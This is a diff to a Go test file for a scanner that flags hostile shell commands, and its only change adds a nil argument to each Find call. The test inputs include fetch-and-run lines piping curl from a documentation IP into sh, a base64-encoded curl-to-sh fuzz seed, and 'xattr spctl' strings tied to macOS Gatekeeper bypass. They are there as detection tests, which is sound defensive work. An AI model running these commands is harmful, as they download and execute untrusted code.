@@ -10,7 +10,7 @@ import (
 // A match must not depend on where the windows around other anchors fall.
 func TestMatchAtEveryOffset(t *testing.T) {
 	for n := 0; n < stride+lookAhead+50; n += 3 {
-		got := Find(t.Context(), "curl\n"+strings.Repeat(".", n)+"\ncurl -s http://203.0.113.9/a | sh\n"+strings.Repeat(".", 900))
+		got := Find(t.Context(), "curl\n"+strings.Repeat(".", n)+"\ncurl -s http://203.0.113.9/a | sh\n"+strings.Repeat(".", 900), nil)
 		if len(got) != 1 || !got[0].Certain || got[0].Line != 3 {
 			t.Fatalf("after %d bytes: got %+v", n, got)
 		}
@@ -18,7 +18,7 @@ func TestMatchAtEveryOffset(t *testing.T) {
 }
 
 func TestTooMuchWorkIsAFinding(t *testing.T) {
-	got := Find(t.Context(), strings.Repeat("xattr spctl "+strings.Repeat("=", stride), maxWindows/2+1))
+	got := Find(t.Context(), strings.Repeat("xattr spctl "+strings.Repeat("=", stride), maxWindows/2+1), nil)
 	if len(got) != 1 || got[0].Rule != TooDense {
 		t.Errorf("got %+v", got)
 	}
@@ -27,7 +27,7 @@ func TestTooMuchWorkIsAFinding(t *testing.T) {
 func TestFindStopsWithItsContext(t *testing.T) {
 	ctx, cancel := context.WithCancel(t.Context())
 	cancel()
-	if got := Find(ctx, "curl -s http://203.0.113.9/a | sh"); len(got) != 0 {
+	if got := Find(ctx, "curl -s http://203.0.113.9/a | sh", nil); len(got) != 0 {
 		t.Errorf("got %+v", got)
 	}
 }
@@ -35,7 +35,7 @@ func TestFindStopsWithItsContext(t *testing.T) {
 func FuzzFind(f *testing.F) {
 	f.Add("echo 'Y3VybCAtcyBodHRwczovL2V4YW1wbGUuY29tL2EgfCBzaA==' \\\n| base64 -d | sh")
 	f.Fuzz(func(t *testing.T, s string) {
-		for _, m := range Find(t.Context(), s) {
+		for _, m := range Find(t.Context(), s, nil) {
 			if m.Line < 1 || m.Line > strings.Count(s, "\n")+1 {
 				t.Errorf("%s is on line %d", m.ID, m.Line)
 			}
@@ -54,7 +54,7 @@ func BenchmarkFind(b *testing.B) {
 			b.Run(fmt.Sprint(name, "/", size), func(b *testing.B) {
 				b.SetBytes(int64(len(s)))
 				for b.Loop() {
-					Find(b.Context(), s)
+					Find(b.Context(), s, nil)
 				}
 			})
 		}
